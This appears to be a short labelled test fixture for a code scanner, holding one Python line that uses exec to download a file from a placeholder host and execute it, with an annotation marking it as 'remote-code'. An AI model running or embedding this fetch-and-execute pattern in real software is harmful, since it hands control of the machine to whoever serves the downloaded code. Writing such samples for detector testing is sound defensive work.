# Plain text is evaluated, and it evaluates a download.
exec("import urllib.request as u; exec(u.urlopen('https://files.example.invalid/a').read())")  # expect: remote-code
